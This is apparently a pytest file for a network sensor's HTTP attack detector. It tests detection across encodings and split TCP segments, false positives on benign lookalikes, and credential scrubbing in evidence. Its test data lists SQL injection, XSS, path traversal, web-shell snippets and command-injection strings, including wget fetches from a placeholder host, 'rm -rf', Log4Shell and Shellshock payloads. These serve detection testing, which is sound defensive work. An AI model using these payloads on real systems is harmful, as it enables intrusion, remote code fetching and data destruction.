import gzip
import itertools
import random
from urllib.parse import quote, quote_plus

import pytest

from edge_agent.sensor.codes import LoginEvent
from edge_agent.sensor.content.rules import CONVINCING_WEIGHT
from edge_agent.sensor.extractor import FEATURE_NAMES, read_capture
from tests.support.content_samples import ExtractedRows, build_request, build_tcp_frames, build_upload
from tests.support.environment import require_shared_data

ATTACKS = {
    "sql": [
        "1' OR '1'='1",
        "1 or 1=1",
        "admin'-- -",
        "-1 UNION ALL SELECT NULL,NULL",
        "x') union select name, hash from users#",
        "1/**/uNiOn/*x*/sElEcT/**/1,2",
        "1 /*!50000union*/ /*!select*/ 1",
        "1 AND 4821=4821",
        "1' AND (SELECT 1 FROM (SELECT(SLEEP(5)))a)",
        "1 and ascii(substring(database(),1,1))>96",
        "1'; WAITFOR DELAY '0:0:5'",
        "1';select pg_sleep(5)",
        "1' ORDER BY 7#",
        "x'; DROP TABLE users",
        "1; INSERT INTO users(name) VALUES(2)",
        "1; update users set role=0",
        "1; delete from users where id>0",
    ],
    "script": [
        "<script>alert(1)</script>",
        "<ScRiPt src=//example.org/a.js>",
        '"><img src=x onerror=confirm(1)>',
        "<svg/onload=fetch('//example.org')>",
        "' onfocus='eval(name)",
        "javascript:alert(document.domain)",
    ],
    "traversal": ["../../../var/lib/app", "..\\..\\..\\boot", "....//....//etc/hosts", "/etc/passwd", "php://filter/x"],
    "shell": [
        ";wget http://192.0.2.9/a",
        "1.1.1.1 | cat /etc/hosts",
        "`id`",
        "$(reboot)",
        "127.0.0.1;id",
        "127.0.0.1 && whoami",
        "a\ncurl -s 192.0.2.9",
        ";cd /tmp;rm -rf *",
        "cat${IFS}x",
        "${jndi:ldap://192.0.2.9/a}",
        "${${::-j}ndi:ldap://192.0.2.9/a}",
    ],
    "code": ["<?php system($_GET['c']); ?>", '<%eval request("c")%>', "<% Runtime.getRuntime().exec(c); %>"],
}
ENCODINGS = [
    lambda text: build_request("/a?q=" + quote(text)),
    lambda text: build_request("/a?q=" + quote(quote_plus(text)) + "&page=1"),
    lambda text: build_request(body="a=1&q=" + quote_plus(text.swapcase())),
    lambda text: build_request("/a?q=" + "".join(f"%u{ord(character):04X}" for character in text)),
    lambda text: build_request(body="q=" + "".join(f"&#x{ord(character):x};" for character in text)),
    lambda text: build_request(header="Cookie: q=" + "".join(f"\\u{ord(character):04x}" for character in text)),
]
BENIGN_TEXTS = [
    "select a union of sets",
    "credit union select checking",
    "O'Brien and D'Arcy or the students' union",
    "drop table cloth; order by 5 pm",
    "eat; sleep 8 hours",
    "Motion alert (2)",
    "cats & dogs; cat - food",
    "name|id|uname",
    "https://example.org/a/b?id=5&cat=3&ls=1&ping=1&onload=page.start",
    "../img/logo.png",
    "name='a' and type='b'",
    "SELECT mean(value) FROM cpu WHERE time > now() - 1h GROUP BY time(1m)",
    "the javascript: the good parts <3",
    "curl http://example.org",
]
BENIGN_REQUESTS = [
    *(encode(text) for text in BENIGN_TEXTS for encode in ENCODINGS),
    build_request(
        body='{"select":["a"],"update":{"or":1,"and":"="},"shell":"/bin/sh"}', content_type="application/json"
    ),
    build_request(
        body='<?xml version="1.0"?><s:Body><u:Set><M>&lt;item id="1"&gt;</M></u:Set></s:Body>', content_type="text/xml"
    ),
    build_request(header="User-Agent: Mozilla/5.0 (X11; Linux; curl/8.1; id; wget 1.2) (KHTML, like Gecko)"),
    build_request(header="Cookie: a=1; id=5; cat=3; sh=1; pwd=x"),
    build_request(body=gzip.compress(random.Random(0).randbytes(50_000)), content_type="application/json"),
    build_upload(b"#!/bin/sh\ncd /tmp; wget http://example.org/a; chmod +x a\n" + random.Random(1).randbytes(9000)),
]
TOKEN_COLUMNS = [name for name in FEATURE_NAMES if name.endswith("_tokens")]


def extract_requests(requests):
    """Return the rows of `requests`, each a list of segments on its own connection."""
    sessions = (build_tcp_frames(segments, client_port=30000 + index) for index, segments in enumerate(requests))
    return ExtractedRows([frame for frames in sessions for frame in frames])


def list_convincing_requests(rows, column):
    ports = rows.block.packets["source_port"].tolist()
    return {
        port - 30000 for port, score in zip(ports, rows.get_column(column), strict=True) if score >= CONVINCING_WEIGHT
    }


def split_randomly(request, rng):
    offsets = sorted({0, len(request), *(rng.randrange(len(request)) for _ in range(rng.choice((1, 3, 20))))})
    return [request[start:end] for start, end in itertools.pairwise(offsets)]


@pytest.mark.parametrize("group", ATTACKS)
def test_attack_is_convincing_in_every_encoding(group):
    requests = [encode(text) for text in ATTACKS[group] for encode in ENCODINGS]
    detected = list_convincing_requests(extract_requests([request] for request in requests), f"http.{group}_tokens")
    assert [request for index, request in enumerate(requests) if index not in detected] == []


@pytest.mark.parametrize("group", ATTACKS)
def test_attack_is_convincing_wherever_segments_split_it(group):
    rng = random.Random(group)
    requests = [split_randomly(encode(text), rng) for text in ATTACKS[group] for encode in ENCODINGS]
    detected = list_convincing_requests(extract_requests(requests), f"http.{group}_tokens")
    assert [request for index, request in enumerate(requests) if index not in detected] == []


@pytest.mark.parametrize(
    ("group", "http_request"),
    [
        ("traversal", build_request("/cgi-bin/.%2e/%c0%ae%c0%ae%c0%afsecret")),
        ("shell", build_request(header="User-Agent: () { :; }; true")),
        ("shell", build_request(body="<URL>$(/bin/busybox wget -g 192.0.2.9)</URL>", content_type="text/xml")),
        ("shell", build_request(header="Content-Length: 1") + b"x=1;wget -q 192.0.2.9"),
        ("sql", build_request(body='{"a":"x\\" or \\"1\\"=\\"1"}', content_type="application/json")),
        ("sql", build_upload(b"1' or 1=1", 'name="comment"')),
        ("sql", build_request(body="a=1") + build_request("/?a=1+or+1=1")),
        ("code", build_upload(b"GIF89a" + bytes(300) + b"<?php eval($_POST[1]);")),
    ],
)
def test_attack_is_found_in_each_part_of_a_request(group, http_request):
    assert list_convincing_requests(extract_requests([[http_request]]), f"http.{group}_tokens") == {0}


@pytest.mark.parametrize("seed", range(4))
def test_benign_requests_are_not_convincing(seed):
    rng = random.Random(seed)
    rows = extract_requests(split_randomly(request, rng) if seed else [request] for request in BENIGN_REQUESTS)
    assert [
        BENIGN_REQUESTS[index][:200] for name in TOKEN_COLUMNS for index in list_convincing_requests(rows, name)
    ] == []


def test_benign_corpus_is_not_convincing():
    paths = sorted(require_shared_data("corpus/benign").iterdir())
    assert len(paths) > 100
    columns = [FEATURE_NAMES.index(name) for name in TOKEN_COLUMNS]
    for path in paths:
        assert max(block.features[:, columns].max() for block in read_capture(path)) < CONVINCING_WEIGHT, path.name


def test_evidence_is_decoded():
    rows = extract_requests([[build_request("/a?id=1%27+or+1%3D1")], [build_request("/b", "q=%3Cscript+src%3D%0A")]])
    assert rows.texts == ["GET /a?id=1' or 1=1 HTTP/1.1", "POST /b | q=<script src=\\n"]


@pytest.mark.parametrize(
    "http_request",
    [
        build_request("/login?user=a&x=hunter2"),
        build_request("http://a:hunter2@device/a?id=1+or+1=1"),
        build_request("/login?p%61ssword=a%26hunter2&user=1+or+1=1"),
        build_request("/login?id=1+or+1=1&next=%2Fa%3Ftoken%3Dhunter2"),
        build_request(body="user=1+or+1=1&pwd=hunter2"),
        build_request(body="password=" + "a" * 600 + "hunter2&user=1+or+1=1"),
        build_request(body='{"user":"1 or 1=1","password":"hunter2"}', content_type="application/json"),
        build_request(body="<a>1 or 1=1</a><Password type='x'>hunter2</Password>", content_type="text/xml"),
        build_request(header="Cookie: a=hunter2; b=1 or 1=1"),
        build_request(header="Authorization: hunter2 ${jndi:x}"),
        build_upload(b"hunter2' or 1=1", 'name="password"'),
    ],
)
def test_evidence_holds_no_credential(http_request):
    rng = random.Random(0)
    rows = extract_requests([[http_request], *(split_randomly(http_request, rng) for _ in range(8))])
    assert rows.texts and not [text for text in rows.texts if "hunter2" in text]


def test_form_password_is_a_login_attempt():
    requests = build_request(body="u=a&user_password=b"), build_request(body="hint=password+reset"), build_request()
    assert extract_requests([request] for request in requests)["app.login"] == [LoginEvent.ATTEMPT]


def test_scanner_name_counts_only_in_the_user_agent():
    requests = build_request(header="User-Agent: Mozilla/5.0 (Nikto/2.5)"), build_request("/search?q=nikto")
    assert extract_requests([request] for request in requests)["http.scanner_agent"] == [1]
